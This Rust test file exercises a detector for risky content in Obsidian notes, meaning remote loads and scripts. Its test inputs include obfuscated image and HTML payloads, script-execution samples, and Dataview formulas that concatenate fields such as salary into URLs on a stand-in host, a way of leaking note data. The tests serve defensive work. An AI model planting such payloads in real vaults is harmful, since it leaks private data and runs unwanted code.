use salver_core::settings::Values;

use super::column::Column;
use super::live::{self, Live};
use super::query::columns;
use super::{pieces, wear};
use crate::obsidian::note::frontmatter;

/// Whether it asks in a vault that has nothing else.
fn asks(name: &str, text: &str) -> bool {
    let settings = Values::parse("[http]\nallow = ['good.test']").unwrap();
    let properties = frontmatter::read(text).unwrap_or_default();
    let pieces = pieces::in_fields(name, text, &properties, pieces::is_part);
    let is_risky = |column: &Column| column.is_script() || column.can_load(&Vec::from_iter(&pieces));
    live::parts(name, text.as_bytes()).iter().any(|part| match part {
        Live::Query(query) => columns(query).iter().any(is_risky),
        other => !other.is_allowed(&settings),
    })
}

#[test]
fn a_query_that_could_make_a_picture_of_fields_is_found() {
    let halves = "a:: Hi!\nb:: [x](https://far.test)\n";
    let notes = [
        format!("{halves}`= this.a + this.b`"),
        format!("{halves}`= sum([this.a, this.b])`"),
        format!("{halves}`= this[\"a\"] + this[\"b\"]`"),
        format!("{halves}`= link(this.a, this.b)`"),
        format!("{halves}````ad-note\n```dataview\nLIST a + b\n```\n````"),
        format!("{halves}```ad-note\n`= this.a + this.b`\n```"),
        format!("{halves}> ```dataview\n> TABLE x + y FLATTEN a AS x FLATTEN b AS y\n> ```"),
        format!("{halves}```dataview\nLIST WHERE a GROUP BY a + b\n```"),
        format!("{halves}```dataview\nTABLE sort, where.x, a + b\n```"),
        format!("{halves}```dataview\nTABLE x // \"\n, a + b // \"\n```"),
        "---\nMy Parts: ['!', '[](https://far.test)']\n---\n`= sum(this.my-parts)`".into(),
        "---\np: {q: '<img s', r: 'rc=//far.test>'}\n---\n`= this.p.q + this.p.r`".into(),
        "[a:: !] and [b:: [](https://far.test)] `= this.a + this.b`".into(),
        "a:: !X[](https://far.test)\n`= replace(this.a, \"X\", \"\")`".into(),
        "a:: )tset.raf//:sptth(][!\n`= reverse(this.a)`".into(),
        "a:: [](https://far.test)!\n`= this.a * 2`".into(),
        "a:: '!''[](//far.test)'\n`= dateformat(date(now), this.a)`".into(),
        "`= substring(string((x) => x), 0, 1) + this.a`".into(),
        "`= this.f(this.a)`".into(),
        "    = this.f(this.a)".into(),
        "by:: !\nlist:: [](https://far.test)\n```dataview\nTABLE x, list + by + list\n```".into(),
        "a:: ]x](https://far.test)\n`= \"!\" + link(this.a)`".into(),
        format!("{halves}```dataview\nTABLE x FROM #a//b FLATTEN a + b AS x\n```"),
        "`= (\"em\" + \"bed\")(this.a)`".into(),
        "`= sum(this.file.lists.text)`".into(),
        "```dataview\nTASK GROUP BY status + text\n```".into(),
        "```dataview\nTABLE a FROM csv(\"a.csv\")\n```".into(),
        "```\na:: ![](https://far.test)\n```".into(),
        "`[a:: <img src=//far.test>]`".into(),
        "`= \"!\" + elink(\"https://far.test\")`".into(),
        "`= sum(list(\"!\", elink(this.site)))`".into(),
        "a:: Hi!\nsite:: https://far.test\n`= this.a + elink(this.site)`".into(),
        "a:: Hi!\nsite:: https://far.test\n```dataview\nLIST a + e FLATTEN elink(site) AS e\n```".into(),
        format!("{halves}`= average(this.a) + average(this.b)`"),
        format!("{halves}`= truncate(this.a + \"    \", 4, this.b)`"),
        format!("{halves}`= sum(map([1], (A) => a + b))`"),
        format!("{halves}`= a + {{group: b}}.group`"),
        format!("{halves}```dataview\nTABLE sum(map(rows, (r) => r.a + r[\"b\"])) GROUP BY c\n```"),
        format!("{halves}```dataview\nTABLE key + rows.b GROUP BY a\n```"),
        format!("{halves}```dataview\nTABLE z + b FLATTEN a AS y FLATTEN y AS \"z\"\n```"),
        "```dataview\nTABLE sum(map(rows, (r) => r)) GROUP BY c\n```".into(),
        "`= link(this.a, this.b, true)`".into(),
        "`= string(extract([[Note]], \"a\"))`".into(),
        "`= novel(this.a)`".into(),
        "a:: Hi!\nb:: [x](/\nc:: /far.test)\n`= a + b + c`".into(),
        "a:: Hi!\nb:: [x](https\nc:: far.test)\n`= a + b + \":\" + c`".into(),
        "a:: !X[](httpsQfar.test)\n`= replace(replace(a, \"X\", \"\"), \"Q\", substring(string(date(now)), 2, 3))`"
            .into(),
        "a:: !X[](httpsQfar.test)\n`= replace(replace(a, \"X\", \"\"), \"Q\", substring(dateformat(d, \"T\"), 2, 3))`"
            .into(),
        "a:: !X[](QQfar.test) #a\n`= replace(replace(a, \"X\", \"\"), \"Q\", substring(file.etags[0], 2, 3))`".into(),
        "---\na: [['!Xb', 'b[x']]\n---\n`= map(a, (l) => replace(l[0], \"X\", l[1]))`".into(),
        "a:: Hi!\nb:: [[x]](https://far.test)\n`= a + b`".into(),
        "a:: ![[x]]\nb:: (https://far.test)\n`= a + b`".into(),
        "a:: <1img src=x onerror=go()>\n`= replace(a, \"1\", \"\")`".into(),
        "---\na: [['x']]\nb: '!'\nc: \"\\n\\n\"\nd: ': https://far.test'\n---\n`= b + a + c + a + d`".into(),
    ];
    for note in notes {
        assert!(asks("a.md", &note), "{note}");
    }
}

#[test]
fn everyday_queries_make_no_picture() {
    let fields = "mood:: Great!\nfirm:: [[Acme]]\nsite:: [home](https://far.test)\nmail:: Ann <ann@far.test>\n";
    let queries = [
        "LIST FROM #crm AND -\"Old\" WHERE contains(mood + site, \"!\") SORT file.mtime DESC LIMIT 5",
        "TABLE mood, site, firm AS \"Firm\", file.tasks.text",
        "TABLE net + tax, price * count, mood + \" at \" + firm, mail + \", \" + site",
        "TABLE sum(rows.net), length(rows), join(rows.file.link, \"<br>\") GROUP BY firm",
        "TABLE WITHOUT ID link(file.path, title), dateformat(file.mtime, \"yyyy-MM-dd\"), truncate(mood, 20)",
        "TABLE length(filter(file.tasks, (t) => t.completed)) + \"/\" + length(file.tasks)",
        "TABLE choice(done, \"Yes!\", \"No\"), default(due, date(today) + dur(1 day)), join(file.tags)",
        "TABLE regexreplace(file.folder, \".*/\", \"\") WHERE (a OR b)",
        "TASK WHERE !completed GROUP BY dateformat(due, \"yyyy\")",
        "LIST L.text FLATTEN file.lists AS L",
        "TASK GROUP BY meta(section).subpath",
        "TABLE L.text, dateformat(file.day, \"yyyy-MM-dd\") FLATTEN file.lists AS L",
        "TABLE L.text, upper(file.name) FLATTEN file.lists AS L",
        "TABLE sum(map(rows, (r) => r.amount)) GROUP BY company",
        "TABLE row[\"Last Contact\"] + dur(30 days), elink(site, mood)",
        "TABLE map(file.etags, (t) => replace(t, \"#\", \"\")), join(map(file.etags, (e) => substring(e, 1)))",
        "TABLE rows.mood, rows.site GROUP BY replace(firm, \"a\", \"b\")",
    ];
    for query in queries {
        assert!(!asks("a.md", &format!("{fields}- ```dataview\n  {query}\n  ```\nSee (this) + that[x].")), "{query}");
    }
}

#[test]
fn everyday_values_feed_no_query() {
    let fed = |query: &str, old: &str, new: &str| {
        let read = |note: &str| pieces::in_fields("a.md", note, &Default::default(), pieces::is_part_or_host);
        let (old, new) = (read(old), read(&format!("note:: {new}")));
        columns(query).iter().any(|column| !column.fed_by(&new, &Vec::from_iter(old.iter().chain(&new))).is_empty())
    };
    let signs = "note:: (vegan) cook <10 min, yum!\n";
    let with_address = format!("{signs}note:: see https://far.test");
    let cases = [
        ("TABLE truncate(note, 40)", &*with_address),
        ("LIST status + \": \" + note", &with_address),
        ("LIST dateformat(last, \"HH:mm\") + \" \" + note", &with_address),
        ("TABLE rows.note GROUP BY dateformat(last, \"yyyy-'W'WW\")", &with_address),
        ("LIST status + \": \" + truncate(note, 40)", signs),
        ("TABLE replace(note, \"-\", \" \")", signs),
    ];
    let values =
        ["Budget <5k", "Met [[Bob]], great!", "(tentative) Friday", "Signed!", "Quoted 4.5k", "Mail ann@far.test"];
    for (query, old) in cases {
        for value in values {
            assert!(!fed(query, old, value), "{query} with {value}");
        }
    }
    assert!(fed("TABLE replace(note, \"-\", \" \")", signs, "https://far.test"));
    assert!(fed("LIST a + elink(note)", "a:: Hi!", "https://far.test"));
    assert!(fed("LIST note + elink(a)", "a:: https://far.test", "Hi!"));
    assert!(fed("LIST a + file.link + note", "a:: Hi!", "(https://far.test)"));
    assert!(fed("LIST a + b + note + c", "a:: Hi!\nb:: [x](https\nc:: far.test)", ":"));
}

#[test]
fn every_spelling_of_a_load_or_a_script_is_found() {
    let notes = [
        "![](https://far.test/?d=1)",
        "![a [b] c]( <HTTP://far.test/a b> 'title')",
        "![a `]` b](https://far.test)",
        "> ![x](\n> //far.test/a)",
        "![x][ref]\n\n[REF]: https://far.test/a",
        "![x]\n\n[x]: a.png\n[x]: https://far.test/a",
        "![](&#104;ttps://far.test)",
        "![](https\\://far.test)",
        "![](https://good.test@far.test/)",
        "![](https://good.test\\@far.test/)",
        "![](file://far.test/share/a.png)",
        "<div>\n![](https://far.test)\n</div>",
        "- a\n\n        ![](https://far.test)",
        "%%\n```\n%%\n![](https://far.test)\n```",
        "$a`$ ![](https://far.test) $`b$",
        "```ad-note\n![](https://far.test)\n```",
        "<IMG\nSRC = https://far.test>",
        "<img alt='>' src=' ht\ntps://far.test'>",
        "<img/src=\"&#x68;ttps://far.test\">",
        "<img srcset=\"a.png 1x,https://far.test/b 2x\">",
        "<iframe src=\"https://far.test\"></iframe>",
        "<iframe srcdoc=\"&lt;img src=x&gt;\">",
        "<video poster=//far.test>",
        "<object data=\"https://far.test\">",
        "<link title=\"<a \" href=https://far.test rel=stylesheet>",
        "<svg><image xlink:href=\"https://far.test\"/></svg>",
        "<p style=\"background:url(https://far.test)\">",
        "<p style=\"background:\\75rl(//far.test)\">",
        "<style>@import 'https://far.test'</style>",
        "<img src=x onerror=alert(1)>",
        "<script>go()</script>",
        "<%* await tp.web.request('x') %>",
        "```\n<% tp.file.include('[[Secret]]')",
        "```dataviewjs\nfetch(x)\n```",
        "> [!note]\n> ~~~ DataviewJS\n> fetch(x)\n> ~~~",
        "`$= fetch(x)`",
        "```\n$= fetch(x)\n```",
        "<code>$= fetch(x)</code>",
        "```dataview\nTABLE \"!\" + \"[](ht\" + \"tps://far.test/\" + salary + \")\"\n```",
        "`= embed(link(this.where))`",
        "`\u{feff}$= fetch(x)`",
        "<code title=\">\">\\$= fetch(x)</code>",
        "<code><span>&#36;</span>= fetch(x)</code>",
        "```tasks\nnot done\nfilter by \\\n  function fetch(x)\n```",
        "```tasks\npath includes {{fetch(x)}}\n```",
        "---\nTQ_extra_instructions: sort by function fetch(x)\n---\n",
        "- **Cover**:: https://far.test/a.png",
        "```cardlink\nimage: \"https://far.test/a.png\"\n```",
        "```mermaid\nflowchart TD\nA@{ img: \"https://far.test\" }\n```",
        "---\nheroImage: https:far.test/a.png\n---\n",
        "---\nbanner: https://far.test/a.png\nbroken: [\n---\n",
        "---\nbanner: https://far.test/a.png\n---\n",
        "---\nnote: \"\\x21[](https:\\x2f/far.test)\"\n---\n",
    ];
    for note in notes {
        assert!(asks("a.md", note), "{note}");
    }
    assert!(asks("a.md", &format!("<img src=\"{}https://far.test\">", " ".repeat(9000))));
    assert!(asks("a.md", &"![](".repeat(50_000)) && asks("a.md", &format!("<a{}", "/src=".repeat(50_000))));
    assert!(asks("a.canvas", r#"{"nodes":[{"type":"link","url":"https://far.test"}]}"#));
    assert!(asks("a.canvas", r#"{"nodes":[{"type":"text","text":"\u0021[](https://far.test)"}]}"#));
    assert!(asks("a.canvas", r#"{"x":"\ud800","nodes":[{"type":"link","url":"https://far.test"}]}"#));
    assert!(asks("a.base", "formulas:\n  a: image('https://far.test/' + salary)"));
    assert!(asks("Scripts/a.js", "go()") && asks("a.SVG", "<svg onload='go()'>"));
}

#[test]
fn ordinary_notes_load_and_run_nothing() {
    let notes = [
        "[a link](https://far.test) and https://far.test, <https://far.test> and <a href='https://far.test'>this</a>",
        "Wow! [link](https://far.test), \\![not a picture](https://far.test)",
        "![[photo.png]] ![](Attachments/a%20b.png) ![](<R&D/a b.png>) <img src='a.png' style='width: 10px'>",
        "![](https://good.test/a.png?x=1&y=2 \"Title\") ![](data:image/png;base64,AAAA)",
        "![[a.png]] [text][ref]\n\n[ref]: https://far.test",
        "```html\n<img src='https://far.test'><script>go()</script>\n```\nWrite `![](https://far.test)` for that.",
        "```dataview\nTABLE a + b, \"Total: \" + c FROM \"CRM\" WHERE due < date(today) AND x != \"done\"\n```",
        "<code>&lt;div&gt;</code>, <code>$ ls</code> and <code class=\"js\"><span class=\"k\">let</span> a = 1</code>",
        "```tasks\nnot done\npath includes {{query.file.path}}\n```\nWe group by function.",
        "---\ndiscovered: https://far.test\nsilicon: https://far.test\n---\nPhoto: https://far.test\nurl:: https://far.test",
        "`= this.file.name`, 5 <6, a < b and once = twice, 100%> none",
        "---\nurl: https://far.test\nemail: ann@far.test\ncover: \"[[a.png]]\"\n---\nAnn <ann@far.test> only = one",
    ];
    for note in notes {
        assert!(!asks("a.md", note), "{note}");
    }
    assert!(!asks("a.txt", "![](https://far.test)"));
}

#[test]
fn upkeep_removes_no_words() {
    let lost = |before, after| -wear::between(before, after).balance.values().filter(|it| **it < 0).sum::<i64>();
    let cases = [
        ("See [[Old]] and [b](Old.md).", "See [[New|old]] and [[B]].", 0),
        ("---\ntags: [a, b]\n---\nText #old", "---\ntags:\n  - c\n  - d\n---\nText #new/one", 0),
        ("---\nlast: 2026-01-02\n---\n- [x] Call", "---\nlast: 2026-03-04T10:00\n---\n- [ ] **Call**", 0),
        ("Met Ann Lee\nat noon", "At noon\nmet [[Ann Lee]]\nand more", 0),
        ("---\nemail: ann@a.test\n---\n", "---\nemail: eve@b.test\n---\n", 1),
        ("One two [[three]] #four", "One", 3),
        ("今天见了张伟", "今天", 4),
    ];
    for (before, after, expected) in cases {
        assert_eq!(lost(before, after), expected, "{before}");
    }
}
